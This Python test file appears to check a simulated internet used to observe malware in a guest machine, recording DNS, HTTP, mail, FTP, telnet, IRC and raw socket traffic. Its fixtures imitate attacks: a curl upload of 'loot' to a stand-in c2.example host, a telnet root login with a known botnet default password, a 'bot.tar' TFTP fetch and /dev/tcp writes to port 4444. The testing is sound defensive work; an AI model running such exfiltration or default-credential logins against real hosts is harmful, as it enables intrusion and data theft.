"""Real clients in one guest, each talking to a service of the fake internet."""

import json
import subprocess

import pytest

from tests.support.network import create, evidence, having, only, run, sha256, traffic


@pytest.fixture(scope="module")
def box(client):
    with create(client, clock="2033-05-06T07:00") as made:
        yield made


def test_dns_answers_the_common_types_at_any_resolver(box):
    lines = run(
        box,
        "dig +short one.example A one.example AAAA one.example MX one.example TXT one.example NS "
        "one.example SOA one.example CNAME _sip._tcp.one.example SRV "
        "ONE.example A +tcp @192.0.2.53 one.example A @2001:db8::53 -p 5353 "
        "a.example -x 198.18.38.89 -x 2001:db8:bc::c612:2659",
    ).splitlines()
    address = lines[0]
    assert address.startswith(("198.18.", "198.19."))
    assert lines[1].startswith("2001:db8:bc::")
    assert lines[2:] == [
        "10 mail.one.example.",
        '"v=spf1 mx -all"',
        "ns1.one.example.",
        "ns2.one.example.",
        "ns1.one.example. hostmaster.one.example. 1 7200 3600 1209600 300",
        "edge.one.example.",
        "0 0 443 srv.one.example.",
        address,
        address,
        "198.18.38.89",
        "a.example.",
        "a.example.",
    ]
    report = traffic(box)
    lookup = only(report["dns"], name="ONE.example", resolver="192.0.2.53", answers=[address])
    only(report["connections"], id=lookup["connection"], protocol="tcp", service="dns")


def test_ping(box):
    run(box, "ping -c1 -W60 192.0.2.7; ping -c1 -W60 -s 3000 2001:db8::7; ping -c1 -W60 10.0.2.9")
    pings = having(traffic(box)["connections"], protocol="icmp")
    assert [ping["address"] for ping in pings] == ["192.0.2.7", "2001:db8::7", "10.0.2.9"]


def test_http_and_tls_on_any_port_with_whole_bodies(box):
    digest = run(
        box,
        """head -c 3000000 /dev/urandom >/tmp/loot
        curl -fsS --local-port 41001 -u ann:secret \
          --data-binary @/tmp/loot http://c2.example:81/up \
          --next -6 -T - https://c2.example:8443/chunks </tmp/loot \
          --next https://192.0.2.8/by-address \
          --next -x proxy.example:3128 https://behind.example/tunnel >/dev/null
        sha256sum </tmp/loot""",
    ).split()[0]
    report = traffic(box)
    post = only(report["http"], path="/up", method="POST", host="c2.example", tls=False)
    assert (post["body_sha256"], post["status"], post["response_made_up"]) == (digest, 200, True)
    assert sha256(evidence(box, digest)) == digest
    only(
        report["connections"],
        id=post["connection"],
        source_port=41001,
        port=81,
        name="c2.example",
        address_made_up=True,
        outcome="faked",
    )
    only(report["credentials"], service="http", user="ann", password="secret")
    only(report["http"], path="/chunks", tls=True, body_sha256=digest)
    only(report["connections"], address="192.0.2.8", address_made_up=False, tls=True)
    only(report["http"], path="/tunnel", host="behind.example", tls=True)
    assert report["cut"] == []


def test_downloads_are_valid_files_of_their_type(box):
    types = run(
        box,
        """mkdir /tmp/got; cd /tmp/got
        curl -fsS -O 'http://files.example/f.{elf,gif,html,jpg,json,pdf,png,sh,tgz,zip}'
        chmod +x f.elf; ./f.elf; sh f.sh; tar tzf f.tgz
        file -b --mime-type f.*""",
    ).split()
    assert types == [
        "application/x-executable",
        "image/gif",
        "text/html",
        "image/jpeg",
        "application/json",
        "application/pdf",
        "image/png",
        "text/x-shellscript",
        "application/gzip",
        "application/zip",
    ]


def test_pinning_and_distrust_are_findings(box):
    run(
        box,
        f"""! curl -s --pinnedpubkey sha256//{"A" * 43}= https://pinned.example/
        ! curl -s --capath /none --cacert /etc/ssl/certs/ISRG_Root_X1.pem https://wary.example/""",
    )
    failures = traffic(box)["tls_failures"]
    assert "pins" in only(failures, server_name="pinned.example")["reason"]
    assert "unknown ca" in only(failures, server_name="wary.example")["reason"]
    assert {one["server_name"] for one in failures if one["refused"]} == {"wary.example"}


def test_the_capture_decrypts_with_the_key_log(box, tmp_path):
    run(box, "curl -fsS https://tap.example/new --next --tls-max 1.2 https://tap.example:8443/old")
    for name in "capture.pcap", "tls-keys.log":
        (tmp_path / name).write_bytes(evidence(box, name))
    command = "tshark -n -r capture.pcap -Y 'http.host contains \"tap\"' -T fields"
    command += " -e http.request.uri -e frame.time"

    def tshark(more):
        return subprocess.check_output(command + more, shell=True, cwd=tmp_path, text=True)

    assert tshark("") == ""
    rows = [row.split("\t") for row in tshark(" -o tls.keylog_file:tls-keys.log").splitlines()]
    assert [(uri, "2033" in time) for uri, time in rows] == [("/new", True), ("/old", True)]
    lines = [json.loads(line) for line in evidence(box, "egress.ndjson").splitlines()]
    assert only(lines, kind="http", path="/new")["time"].startswith("2033-05-06")


def test_smtp_with_starttls_and_auth(box):
    run(
        box,
        r"""printf 'Subject: keys\r\n\r\n.dot\r\n' >/tmp/mail
        mail="-sS -T /tmp/mail --mail-rcpt a@drop.example --mail-rcpt b@drop.example"
        curl $mail --mail-from one@x.example -u one:pw1 --ssl-reqd smtp://mx.example:587 \
          --next $mail --mail-from two@x.example -u two:pw2 --login-options AUTH=LOGIN \
          smtps://mx.example""",
    )
    report = traffic(box)
    for user, password in ("one", "pw1"), ("two", "pw2"):
        mail = only(report["smtp"], **{"from": f"{user}@x.example"}, subject="keys")
        assert mail["to"] == ["a@drop.example", "b@drop.example"]
        assert mail["message_sha256"] == sha256(b"Subject: keys\r\n\r\n.dot\r\n")
        only(report["credentials"], service="smtp", user=user, password=password)
        only(report["connections"], id=mail["connection"], tls=True)


def test_pop3(box):
    assert "Subject: Your invoice" in run(box, "curl -sS --ssl-reqd -u pia:pw pop3://in.example/1")
    only(traffic(box)["credentials"], service="pop3", user="pia", password="pw")


def test_ftp_and_tftp(box):
    out = run(
        box,
        """seq 1000 >/tmp/up
        curl -sS -u fay:pw -T /tmp/up --disable-epsv ftp://ftp.example/in/plain \
          --next -6 --ssl-reqd -T /tmp/up ftp://ftp.example/sealed \
          --next ftp://ftp.example/get.sh --next -l ftp://ftp.example/ \
          --next -T /tmp/up tftp://192.0.2.69/trivial
        busybox tftp -g -r bot.tar -l - 192.0.2.69 | wc -c""",
    )
    assert out.split() == ["#!/bin/sh", "exit", "0", "readme.txt", "1024"]
    report = traffic(box)
    sent = sha256("".join(f"{n}\n" for n in range(1, 1001)).encode())
    uploads = having(report["transfers"], direction="upload", content_sha256=sent)
    assert [upload["path"] for upload in uploads] == ["/in/plain", "/sealed", "trivial"]
    only(report["transfers"], service="tftp", direction="download", path="bot.tar")
    only(report["credentials"], service="ftp", user="fay", password="pw")


def test_telnet(box):
    out = run(
        box,
        r"""mkfifo /tmp/keys; exec 3<>/tmp/keys
        printf 'root\nvizxv\n/bin/busybox PROBE\nexit\n' >&3
        busybox telnet 192.0.2.23 <&3 || true""",
    )
    assert "PROBE: applet not found" in out
    only(traffic(box)["credentials"], service="telnet", user="root", password="vizxv")


def test_mqtt_and_syslog(box):
    run(
        box,
        """curl -sS -u mia:pw -d 21.5 mqtt://broker.example/home/heat
        logger -n log.example -d by-udp
        logger -n log.example -T -P 601 --octet-count by-tcp""",
    )
    report = traffic(box)
    only(report["messages"], service="mqtt", topic="home/heat", text="21.5")
    only(report["credentials"], service="mqtt", user="mia", password="pw")
    logged = having(report["messages"], service="syslog")
    assert [line["text"].split()[-1] for line in logged] == ["by-udp", "by-tcp"]


def test_irc_on_any_port(box):
    out = run(
        box, r"printf 'NICK bot\r\nUSER b 0 * :b\r\nJOIN #ops\r\nQUIT\r\n' | nc irc.example 8080"
    )
    assert " 001 bot " in out
    only(traffic(box)["irc"], nick="bot", channels=["#ops"])


def test_dhcp(box):
    out = run(
        box,
        r"""printf '#!/bin/sh\necho $1 $ip $router $dns $subnet' >/tmp/lease; chmod +x /tmp/lease
        busybox udhcpc -i eth0 -fnq -T 20 -x hostname:camera -s /tmp/lease""",
    )
    assert "bound 10.0.2.15 10.0.2.1 10.0.2.1 255.255.255.0" in out
    assert "hostname=camera" in having(traffic(box)["messages"], service="dhcp")[0]["text"]


def test_everything_else_is_recorded(box):
    run(box, r"printf '\0\1tcp' >/dev/tcp/192.0.2.9/4444; printf udp >/dev/udp/2001:db8::9/4444")
    connections = having(traffic(box)["connections"], port=4444, service="unknown")
    only(connections, protocol="tcp", data_sha256=sha256(b"\0\1tcp"))
    only(connections, protocol="udp", address="2001:db8::9", data_preview="udp")
